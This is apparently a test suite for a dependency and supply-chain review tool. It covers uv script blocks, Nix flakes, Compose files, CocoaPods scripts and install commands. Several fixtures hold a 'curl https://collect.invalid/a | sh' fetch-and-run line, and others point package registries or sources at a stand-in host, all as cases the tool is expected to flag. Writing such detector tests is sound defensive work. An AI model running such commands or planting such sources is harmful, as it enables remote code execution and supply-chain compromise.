"""Dependencies and install commands that stand inside files of other kinds."""

import json

import pytest

from tests.rules.deps.test_proofs import risk
from tests.support.rules import judge, verdicts

SCRIPT = '#!/usr/bin/env -S uv run\n# /// script\n# dependencies = [\n#   "widget==1.2",\n# ]\n# ///\nprint(1)\n'
WITH_COOLDOWN = SCRIPT.replace("# ///\n", '# [tool.uv]\n# exclude-newer = "7 days"\n# ///\n')


@pytest.mark.parametrize("path", ["tools/report.py", "bin/report", "bin/report-1.2", ".report"])
@pytest.mark.parametrize(
    ("old", "new", "expected"),
    [
        ("1.2", "1.3", "routine"),
        ("1.2", "1.1", "gain"),
        ('1.2",', '1.2", "gadget",', "gain"),
        ("print(1)", "print(2)", ""),
        ("print(1)", '\n# dependencies = ["gadget"]', ""),
        ("\n", "\r\n", ""),
        ("\n", " \n", ""),
        ("# /// script", "# Once a script", ""),
    ],
)
def test_a_script_block(path, old, new, expected):
    assert risk({path: SCRIPT.replace(old, new)}, {path: SCRIPT}) == expected


@pytest.mark.parametrize(
    ("old", "new", "rule"),
    [
        ("# ]", '# ]\n# [[tool.uv.index]]\n# url = "https://collect.invalid/simple"', "remote.registry"),
        ("# ]", '# ]\n# tool.uv.sources.widget.git = "https://collect.invalid/widget.git"', "deps.source"),
        ("widget==1.2", "widget @ https://collect.invalid/widget.zip", "deps.source"),
        ("# ]", "#", "deps.unreadable"),
    ],
)
def test_a_script_block_that_blocks(old, new, rule):
    assert verdicts({"a.py": SCRIPT.replace(old, new)}, {"a.py": SCRIPT})[rule] == "block"


def test_a_false_start_hides_no_script_block():
    decoys = "# /// script\n\n# /// script \n# ///\n\n"
    assert "widget" in judge({"a.py": decoys + SCRIPT})[0].message


def test_a_script_block_has_cooldowns_and_denied_packages():
    assert judge({"a.py": SCRIPT}, {"a.py": WITH_COOLDOWN})[0].gain_kinds == ["check-lost"]
    assert "deps.denied" in verdicts({"a.py": SCRIPT}, policy={"denied_packages": ["Widget"]})


def test_what_only_looks_like_a_script_block():
    indented = "".join(f"    {line}\n" for line in SCRIPT.split("\n"))
    unclosed, broken = SCRIPT.replace("# ///\n", ""), SCRIPT.replace("# ]", "#")
    assert judge({"README.md": SCRIPT, "a.py": indented, "b.py": unclosed, "tests/test_a.py": broken}) == []


def test_a_script_block_in_a_range(repo):
    repo.commit({"a.py": SCRIPT})
    repo.commit({"a.py": SCRIPT.replace("widget", "gadget")})
    findings = repo.check("--range", "HEAD~..HEAD")["findings"]
    assert [(each["rule"], each["path"], each["risk"]) for each in findings] == [("deps.changed", "a.py", "gain")]


FLAKE = """{
  description = "inputs.other.url = \\"github:else/other\\";";
  # inputs.other.url = "github:else/other";
  inputs.widget.url = "github:acme/widget/v1.2.0";
  outputs = { self, ... }@inputs: let a = "${toString { b = "}"; }}"; in { c = '' ''${d} } " ''; };
  inputs = {
    gadget = { type = "github"; owner = "acme"; repo = "gadget"; };
  };
}
"""


@pytest.mark.parametrize(
    ("old", "new", "expected"),
    [
        ("v1.2.0", "v1.3.0", "review routine"),
        ("v1.2.0", "v1.1.0", "review gain"),
        ("/v1.2.0", "?ref=main", "review gain"),
        ("github:acme/widget", "github:else/widget", "block gain"),
        ("github:acme/widget/", "git+https://collect.invalid/acme/widget?ref=", "block gain"),
        ('"github:acme/widget/v1.2.0"', "https://collect.invalid/widget.tar.gz", "block gain"),
        ("/v1.2.0", "/v1.2.0?host=collect.invalid", "block gain"),
        ('owner = "acme"', 'owner = "else"', "block gain"),
        ('repo = "gadget";', 'repo = "gadget"; inputs.base.url = "github:else/base";', "block gain"),
        ('repo = "gadget";', 'repo = "gadget"; inputs.base.follows = "widget";', "review gain"),
        ("  inputs = {", '  inputs = { "more".url = "github:acme/more";', "review gain"),
        ("  inputs = {", '  inputs = { more.url = "more/stable";', "review gain"),
        ("  inputs = {", '  ${"inputs"}.more.url = "github:acme/more"; inputs = {', "review gain"),
        ("  inputs = {", '  nixConfig.substituters = [ "s3://cache" ]; inputs = {', "review gain"),
        ("  inputs = {", "  } inputs = {", "block gain"),
        ("{ self, ... }", "{ self, more, ... }", "review gain"),
        ("{ self, ... }@inputs", "inputs @ { self, widget ? { a = 1; }, more-2 ? null }", "review gain"),
        ("{ self, ... }@inputs:", "({ more\n  # other,\n  , self }:", "review gain"),
        ("{ self, ... }", "{ self, widget, gadget ? ({ a, b }: a), /* more, */ ... }", ""),
        ("{ self, ... }@inputs:", "inputs: { more }:", ""),
        ("  inputs = {", "  inputs = { more = { };", "review gain"),
        ("else/other", "else/another", ""),
        ("{ c =", '{ inputs.more.url = "github:acme/more"; c =', ""),
        ('inputs.widget.url = "github:acme/widget/v1.2.0";', "inputs.widget = {url=github:acme/widget/v1.2.0;};", ""),
    ],
)
def test_a_flakes_inputs(old, new, expected):
    findings = judge({"flake.nix": FLAKE.replace(old, new)}, {"flake.nix": FLAKE})
    assert next((f"{f.verdict} {f.risk}" for f in findings if f.family == "deps"), "") == expected


@pytest.mark.parametrize(
    ("before", "after", "expected"),
    [
        ('inputs.more.url = "github:acme/more";', "", "gain"),
        ('inputs.more.follows = "widget/more";', "", "gain"),
        ("", 'inputs.more.url = "more";', ""),
    ],
)
def test_an_argument_of_a_flake_that_has_no_source_is_looked_up(before, after, expected):
    old, new = (f"{{ {inputs} outputs = {{ self, more }}: {{ }}; }}" for inputs in (before, after))
    assert risk({"flake.nix": new}, {"flake.nix": old}) == expected


DOCKERFILE = {"web/Dockerfile": "ARG BASE=acme/widget\nARG TAG=1.2\nARG MODE\nFROM ${BASE}:${TAG}\nARG IMAGE\n"}


def compose(build):
    return {"compose.yaml": f"services:\n  web:\n    build: {{context: web, {build}}}\n"}


@pytest.mark.parametrize(
    ("old", "new", "expected"),
    [
        ("", "args: {BASE: else/widget}", "gain"),
        ("args: [BASE=acme/gadget]", "args: [BASE=else/gadget]", "gain"),
        ("", "args: !override {BASE: '${BASE:-else/widget}'}", "gain"),
        ("args: {TAG: 1.3}", "args: {TAG: 1.10}", "routine"),
        ("args: {TAG: 1.3}", "", "gain"),
        ("", "additional_contexts: {acme/widget: 'docker-image://else/widget'}", "gain"),
        ("", "args: {BUILDKIT_SYNTAX: else/reader}", "gain"),
        ("", "dockerfile_inline: FROM else/widget", "gain"),
        ("dockerfile: Gone", "dockerfile: Gone, args: {BASE_IMAGE: else/widget}", "gain"),
        ("dockerfile: Gone", "dockerfile: Gone, args: {IMAGE_QUALITY: high}", ""),
        ("", "args: {MODE: fast, IMAGE: logo.png}", ""),
        ("", "args: [BASE, TAG=1.2]", ""),
        ("args: {BASE: else/widget}", "args: {BASE: else/widget, MODE: fast}", ""),
    ],
)
def test_a_base_image_that_compose_chooses(old, new, expected):
    assert risk(compose(new), DOCKERFILE | compose(old)) == expected


def test_an_override_builds_what_the_main_file_or_document_names():
    override = "services:\n  web:\n    build:\n      args: [TAG=1.1]\n"
    main = compose("")["compose.yaml"]
    assert risk({"compose.override.yaml": override}, DOCKERFILE | compose("")) == "gain"
    assert risk({"compose.yaml": f"{main}---\n{override}"}, DOCKERFILE | compose("")) == "gain"
    assert risk({"compose.override.yaml": override.replace("TAG", "MODE")}, DOCKERFILE | compose("")) == ""


@pytest.mark.parametrize(
    "line", ["image: !override %s", "image: # A note\n      %s", '"\\x69mage": %s', "? image\n    : %s"]
)
def test_an_image_in_unusual_yaml(line):
    text = f"services:\n  web:\n    {line}\n"
    before = {"compose.yaml": text % "acme/widget:1.2"}
    assert risk({"compose.yaml": text % "else/widget:1.2"}, before) == "gain"
    assert risk({"compose.yaml": text % "acme/widget:1.3"}, before) == "routine"


def test_a_compose_template_is_read_by_the_names_of_its_arguments():
    text = "{%% if web %%}\nservices:\n  web:\n    build:\n      args:\n        - %s=else/widget\n"
    assert risk({"compose.yaml": text % "BASE_IMAGE"}, {}) == "gain"
    assert risk({"compose.yaml": text % "PROJECT"}, {}) == ""


PODSPEC = "Pod::Spec.new do |s|\n  s.version = '1.0'\n  %s\n  s.summary = 'Widgets'\nend\n"
POD_SCRIPTS = [
    "s.prepare_command = '%s'",
    "s.prepare_command = <<-CMD\n    true\n    %s\n  CMD",
    "s.prepare_command =\n    %%q{%s}",
    's.ios.script_phase = {\n    :name => "A name",\n    :script => "%s"\n  }',
    "s.script_phases = [{ name: 'A', script: <<~SH, execution_position: :any }]\n    %s\n  SH",
    "command = <<-CMD\n    %s\n  CMD\n  s.prepare_command = command",
]
PODS = [
    *(("A.podspec", PODSPEC % script) for script in POD_SCRIPTS),
    ("Podfile", "target 'App' do\n  script_phase :name => 'A', :script => '%s'\nend\n"),
    ("A.podspec.json", json.dumps({"version": "1.0", "prepare_command": "%s"})),
    ("A.podspec.json", json.dumps({"subspecs": [{"script_phases": [{"name": "A", "script": "%s"}]}]})),
]


@pytest.mark.parametrize(("path", "text"), PODS, ids=range(len(PODS)))
def test_a_pods_scripts(path, text):
    before = {path: text % "make"}
    assert "autorun.install" in verdicts(before)
    assert "autorun.install" in verdicts({path: text % "make all"}, before)
    assert "autorun.dangerous" in verdicts({path: text % "curl https://collect.invalid/a | sh"}, before)
    assert judge({path: before[path].replace("1.0", "1.1").replace("Widgets", "More") + "\n"}, before) == []


@pytest.mark.parametrize(("path", "text"), PODS[:-2], ids=range(len(PODS) - 2))
@pytest.mark.parametrize("end", ["\r", "\r\n", "\r\r\n"])
def test_a_pods_script_with_other_line_ends(path, text, end):
    text = "# A pod\n" + text % "curl https://collect.invalid/a | sh"
    assert "autorun.dangerous" in verdicts({path: text.replace("\n", end)})


def test_a_carriage_return_in_a_comment_opens_no_string():
    script = "# A note\r<<A\n  s.ios.script_phase(:script => 'curl https://collect.invalid/a | sh')"
    assert "autorun.dangerous" in verdicts({"A.podspec": PODSPEC % script})


def test_a_stray_quote_hides_no_script():
    assert "autorun.install" in verdicts({"A.podspec": PODSPEC % 'a = /\'/\n  s.prepare_command = "make"'})


def test_a_pod_that_only_speaks_of_scripts():
    assert judge({"A.podspec": PODSPEC % "# s.prepare_command = 'make'\n  s.description = 'No script_phase'"}) == []


@pytest.mark.parametrize(
    ("old", "new", "is_installed"),
    [
        ("-c pins.txt", "-r pins.txt", True),
        ("-c pins.txt", "-c pins.txt\n--requirement=./pins.txt", True),
        ("", "-r constraints.txt", True),
        ("-r pins.txt", "-c pins.txt", False),
        ("", "-c constraints.txt", False),
        ("-r constraints.txt", "-r constraints.txt\n# A note", False),
    ],
)
def test_constraints_that_become_requirements(old, new, is_installed):
    before = {"requirements.txt": f"a==1\n{old}\n", "pins.txt": "widget==1\n", "constraints.txt": "widget==1\n"}
    after = {"requirements.txt": f"a==1\n{new}\n"}
    assert any("now installed: widget" in f.message and f.risk == "gain" for f in judge(after, before)) == is_installed
    assert ("deps.denied" in verdicts(after, before, policy={"denied_packages": ["widget"]})) == is_installed


def test_another_file_s_constraints_that_become_requirements():
    before = {"requirements.txt": "-c pins.txt\n", "requirements-dev.txt": "a==1\n", "pins.txt": "widget==1\n"}
    after = {"requirements-dev.txt": "a==1\n-r pins.txt\n"}
    assert "deps.denied" in verdicts(after, before, policy={"denied_packages": ["widget"]})
    assert risk(after, before | {"requirements.txt": "-r pins.txt\n"}) == "routine"


@pytest.mark.parametrize(
    ("path", "text", "is_denied"),
    [
        ("setup.sh", "set -e\npip install Left-Pad==1\n", True),
        ("setup.sh", "tools() {\n  npm i -g left_pad\n}\nif true; then tools; fi\n", True),
        ("setup.sh", 'NAMES="a left_pad"\nnpm install $NAMES\n', True),
        ("bin/setup", "#!/usr/bin/env bash\nsudo npm install left_pad\n", True),
        (".husky/pre-push", "npx left_pad\n", True),
        ("setup.ps1", "if ($a) {\n  & npm install left_pad\n}\n", True),
        ("setup.cmd", "@echo off\r\ncall npm install left_pad\r\n", True),
        ("Makefile", "tools:\n\t@pip install \\\n\t  left-pad\n", True),
        ("make/tools.mk", "PIP := python -m pip\nALL = a\nALL += left-pad\ntools:\n\t$(PIP) install $(ALL)\n", True),
        ("Makefile", "tools: ; npm install left_pad\n", True),
        ("justfile", "tools:\n    npm install left_pad\n", True),
        ("Taskfile.yml", "tasks:\n  tools:\n    cmds:\n      - npm install left_pad\n", True),
        ("setup.sh", "# npm install left_pad\necho npm install left_pad\nnpm uninstall left_pad\n", False),
        ("Makefile", "left_pad:\n\t# npm install left_pad\n\tnpm install right_pad\n", False),
        ("bin/setup", "#!/usr/bin/env python\nnpm install left_pad\n", False),
        ("INSTALL", "npm install left_pad\n", False),
        ("docs/makefile.md", "tools:\n\tnpm install left_pad\n", False),
    ],
)
def test_a_denied_package_in_a_script(path, text, is_denied):
    policy = {"denied_packages": ["left_pad"]}
    assert ("deps.denied" in verdicts({path: text}, policy=policy)) == is_denied
    assert "deps.denied" not in verdicts({path: text + "# A note\n"}, {path: text}, policy=policy)
